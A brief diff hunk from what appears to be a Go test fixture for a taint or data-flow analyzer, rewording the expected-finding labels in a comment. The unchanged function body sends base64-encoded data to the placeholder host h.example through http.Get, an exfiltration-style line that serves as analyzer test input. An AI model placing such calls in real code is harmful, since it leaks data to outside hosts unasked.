@@ -84,7 +84,7 @@ func byHand(s string) string {
 	return b.String()
 }
 
-func escapedByHand(sum []byte) { // why: excused (checked), excused (cleaned-on-a-branch), lost (unknown origin)
+func escapedByHand(sum []byte) { // why: excused (checked), excused (checked-unseen), lost (unknown origin)
 	http.Get("https://h.example/?sum=" + byHand(base64.StdEncoding.EncodeToString(sum)))
 }
 
